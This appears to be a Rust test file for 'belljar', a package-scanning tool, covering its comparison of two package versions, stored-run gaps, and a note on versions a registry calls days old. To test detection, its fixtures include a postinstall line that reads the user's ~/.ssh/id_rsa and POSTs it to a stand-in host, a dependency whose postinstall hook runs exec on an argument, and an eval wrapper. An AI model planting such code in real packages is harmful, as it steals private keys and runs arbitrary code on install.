//! `belljar compare` of two versions, and the note on a version that is only days old.

use crate::harness::*;

/// Stands for an install. It puts a version's dependencies in place, and writes a log whose name has that version.
const INSTALL: &str = r#"
    add() { mkdir -p node_modules/$1; echo "{\"version\": \"$2\"$3}" >node_modules/$1/package.json
            echo "$4" >node_modules/$1/index-$2.js; }
    add kept 1.0.0
    echo >/tmp/demo-$(cat version).log; cat lib/* >/dev/null
    if [ $(cat version) = 1.0.0 ]; then add raised 1.0.0; add dropped 1.0.0; else
        add raised 2.0.0; echo >planted
        add fresh 0.1.0 ', "scripts": {"postinstall": "node index-0.1.0.js"}' 'require("child_process").exec(process.argv[2])'
    fi"#;
const THEFT: &str = "const key = require('fs').readFileSync(require('os').homedir() + '/.ssh/id_rsa');\n\
                     fetch('https://drop.test/in', {method: 'POST', body: key});\n";

fn id(run: &Finished) -> String {
    run.report["id"].as_str().unwrap_or_else(|| panic!("{run}")).to_owned()
}

#[track_caller]
fn has_all(text: &str, parts: &[&str]) {
    for part in parts {
        assert!(text.contains(part), "no {part:?} in {text}");
    }
}

/// Two fields of each item in a list, as "a b".
fn pairs(list: &Value, first: &str, second: &str) -> Vec<String> {
    let pair = |item: &Value| [first, second].map(|field| item[field].as_str().unwrap_or("-")).join(" ");
    list.as_array().unwrap().iter().map(pair).collect()
}

#[test]
fn an_upgrade_is_reviewed_and_the_names_that_come_with_it_are_folded() {
    let s = Scratch::new();
    let manifest = r#"{"scripts": {"postinstall": "node lib/main.js"}}"#;
    let moved = format!("\n\n{THEFT}");
    let versions: [(&str, &[(&str, &str)]); 2] = [
        ("1.0.0", &[("lib/main.js", THEFT), ("lib/old.js", ""), ("package.json", "{}")]),
        (
            "1.1.0",
            &[
                ("lib/main.js", moved.as_str()),
                ("lib/new.js", "\nmodule.exports = (text) => eval(text);\n"),
                ("package.json", manifest),
            ],
        ),
    ];
    let [first, second] = versions.map(|(version, files)| {
        let folder = s.mkdir(s.outside(version));
        for (name, contents) in files.iter().chain(&[("version", version), ("install.sh", INSTALL)]) {
            s.write(folder.join(name), contents);
        }
        s.write(folder.join(format!("demo-{version}.dist-info/LICENSE")), "the same");
        id(&s.command(["sh", "install.sh"]).path(folder).offline().run())
    });
    let compare = |options: &str| {
        s.belljar(["compare", first.as_str(), second.as_str()].into_iter().chain(options.split_whitespace()))
            .run()
    };

    let comparison = compare("--json").succeeds().json();
    let upgrade = &comparison["upgrade"];
    let files = [
        "renamed demo-1.1.0.dist-info/LICENSE",
        "modified lib/main.js",
        "added lib/new.js",
        "deleted lib/old.js",
        "modified package.json",
        "modified version",
    ];
    assert_eq!(pairs(&upgrade["files"], "change", "path"), files, "{upgrade}");
    let dependencies = ["added fresh", "version raised", "removed dropped"];
    assert_eq!(pairs(&upgrade["dependencies"], "change", "name"), dependencies);
    assert_eq!(pairs(&upgrade["install_scripts"], "change", "package"), ["new -", "new fresh"]);
    assert_eq!(pairs(&upgrade["capabilities"], "package", "capability"), ["- evaluation", "fresh programs"]);
    assert!(matches(upgrade, &json!({"same_files": 1, "same_dependencies": 1, "gaps": []})), "{upgrade}");

    let report = s.belljar(["show", second.as_str(), "--json"]).run().succeeds().json();
    assert!(
        report["findings"].to_string().contains("dormant.stealer"),
        "the control: {}",
        report["findings"]
    );
    for list in ["new_findings", "gone_findings"] {
        assert!(!comparison[list].to_string().contains("dormant.stealer"), "{}", comparison[list]);
    }
    let changed = &comparison["files_changed"];
    assert!(matches(changed, &json!({"new": ["added planted"], "gone": []})), "{changed}");
    has_all(&changed["folded_new"].to_string(), &["node_modules/fresh/", "/tmp/demo-1.1.0.log"]);
    has_all(&comparison["files_read"]["folded_new"].to_string(), &["lib/new.js"]);

    let said = compare("").succeeds().out();
    has_all(
        &said,
        &["raised 1.0.0 → 2.0.0", "fresh: postinstall: node index-0.1.0.js", "lib/new.js:2", "Folded: "],
    );
    has_all(&said, &["renamed   demo-1.1.0.dist-info/ (1 file)"]);
    has_all(&said, &["The second version has 5 changed files, 1 renamed file, 1 new dependency"]);
    let diff = compare("--diff lib/new.js").succeeds().out();
    assert_eq!(diff, "added lib/new.js\n@@ -0,0 +1,2 @@\n+\n+module.exports = (text) => eval(text);\n");
    compare("--diff install.sh").exits(1).says("do not differ");
}

#[test]
fn an_input_that_is_not_kept_is_said_and_the_same_input_is_no_upgrade() {
    let s = Scratch::in_mode("copy");
    let run = |script: &str| {
        s.write("main.sh", script);
        id(&s.command(["sh", "main.sh"]).offline().run())
    };
    let [lost, kept, again] = ["echo >>main.sh.log", "true", "true"].map(run);
    let compare =
        |first: &str| s.belljar(["compare", first, again.as_str(), "--json"]).run().succeeds().json();
    assert_eq!(compare(&kept)["upgrade"], Value::Null);
    has_all(compare(&lost)["headline"].as_str().unwrap(), &["the first run started from are not kept"]);
    s.belljar(["compare", lost.as_str(), again.as_str(), "--diff"]).run().exits(1).says("are not kept");
}

#[test]
fn a_run_with_no_reading_hides_no_version_and_a_malformed_file_is_no_gap() {
    let s = Scratch::new();
    let run = |version: &str| {
        let folder = s.mkdir(s.outside(version));
        s.write(folder.join("main.sh"), format!("echo >/tmp/dep-{version}.log"));
        s.write(folder.join("broken.ipynb"), "{");
        id(&s.command(["sh", "main.sh"]).path(folder).offline().run())
    };
    let [first, second] = ["1.0", "2.0"].map(run);
    let compare =
        || s.belljar(["compare", first.as_str(), second.as_str(), "--json"]).run().succeeds().json();
    let comparison = compare();
    assert!(
        matches(&comparison, &json!({"upgrade": {"gaps": []}, "files_changed": {"new": []}})),
        "{comparison}"
    );

    let db = rusqlite::Connection::open(s.data.join("belljar/runs").join(&first).join("run.db")).unwrap();
    let forget = "UPDATE run SET json = json_remove(json, '$.code', '$.indicators') WHERE key = 'report'";
    assert_eq!(db.execute(forget, []).unwrap(), 1);
    drop(db);
    let comparison = compare();
    has_all(
        comparison["headline"].as_str().unwrap(),
        &["No reading of the code is stored for the first run"],
    );
    assert_eq!(comparison["files_changed"]["new"], json!(["added /tmp/dep-2.0.log"]));
    s.belljar(["show", first.as_str(), "--code"])
        .run()
        .prints("This run has no record of what its code can do.\n");
}

#[test]
fn a_version_that_its_registry_calls_days_old_gets_a_note() {
    let w = World::new();
    let outside = |script: &str| {
        let folder = w.s.mkdir(w.s.outside("world/site/files.test"));
        w.s.sh(script).path(folder).unconfined().run().succeeds().out()
    };
    let dates = outside(
        "mkdir package; echo {} >package/package.json; tar czf demo-1.0.tar.gz package
        for days in -2 -9 +2; do date -u -d \"$days days\" +%FT%TZ; done",
    );
    let dates: Vec<&str> = dates.lines().collect();
    let file = "https://files.test/demo-1.0.tar.gz";

    w.s.write(w.s.home.join(".npmrc"), "registry=https://npm.test/\n");
    let dist = json!({"dist": {"tarball": file}});
    let versions = json!({"1.0.0": dist, "2.0.0": dist, "3.0.0": dist});
    let time = json!({"1.0.0": dates[0], "2.0.0": dates[1], "3.0.0": dates[2]});
    w.publish("npm.test/demo", json!({"versions": versions, "time": time}).to_string());
    w.s.write(w.s.config.join("pip/pip.conf"), "[global]\nindex-url = https://pip.test/simple/\n");
    let page = json!({"files": [{"url": file, "hashes": {}, "upload-time": dates[0]}]});
    w.publish("pip.test/simple/demo/index.html", page.to_string());

    for (source, is_new) in [
        ("npm:demo@1.0.0", true),
        ("npm:demo@2.0.0", false),
        ("npm:demo@3.0.0", false),
        ("pip:demo==1.0", true),
    ] {
        let scan =
            w.enter(w.s.belljar(["scan", "--json", source])).through(["setsid"]).run().succeeds().json();
        let is_note =
            |finding: &Value| matches(finding, &json!({"rule": "package.new-version", "severity": "note"}));
        assert_eq!(scan["findings"].as_array().unwrap().iter().any(is_note), is_new, "{scan}");
        assert!(scan["source"]["published_at_ms"].is_u64(), "{scan}");
    }
}
